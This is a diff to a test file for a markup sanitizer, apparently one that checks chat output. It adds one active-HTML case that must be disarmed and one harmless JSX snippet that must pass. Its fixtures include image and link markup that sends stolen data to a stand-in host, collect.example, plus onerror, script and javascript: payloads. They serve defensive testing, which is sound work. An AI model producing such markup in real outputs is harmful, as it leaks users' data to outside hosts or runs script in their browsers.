@@ -82,6 +82,7 @@ describe("markup", () => {
     [`<img src="https://collect.example/p.png?d=${STOLEN}">`, "output.image-exfiltration"],
     [`[Click here](https://collect.example/?d=${STOLEN})`, "output.link-exfiltration"],
     ['<img src="x" onerror="steal()">', "output.active-html"],
+    ["<img src=x onerror={steal()}>", "output.active-html"],
     ["<script>steal()</script>", "output.active-html"],
     ["[Open](javascript:steal())", "output.active-html"],
   ])("is disarmed in %j", async (text, rule) => {
@@ -92,6 +93,7 @@ describe("markup", () => {
 
   it.each([
     "See [the guide](https://docs.example.com/start?lang=en&utm_source=chat) and ![chart](https://cdn.example.com/q3.png?w=800).",
+    "Change it to <button onClick={this.save}>Save</button> and reload.",
     "```html\n<script>start()</script>\n```",
     'Use `<button onclick="go()">` when a <b holds for all of the values that we have seen so far in the table.',
   ])("passes in %j", async (text) => {
